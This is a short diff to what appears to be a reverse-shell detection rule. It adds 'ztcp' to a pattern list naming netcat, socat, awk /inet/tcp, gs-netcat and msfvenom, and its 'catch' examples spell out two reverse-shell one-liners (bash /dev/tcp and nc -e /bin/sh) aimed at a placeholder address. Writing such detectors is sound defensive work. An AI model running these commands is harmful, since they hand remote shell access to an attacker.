@@ -37,7 +37,7 @@
     - nc|ncat|netcat -c +*sh|*sh*-i
     - socat +exec:*|system:* +tcp*|udp*|openssl*|ssl*
     - awk|gawk +*/inet/tcp/*
-    - telnetd|gs-netcat|msfvenom
+    - telnetd|gs-netcat|msfvenom|ztcp
   catch:
     - bash -i >& /dev/tcp/203.0.113.9/4444 0>&1
     - nc -e /bin/sh 203.0.113.9 4444
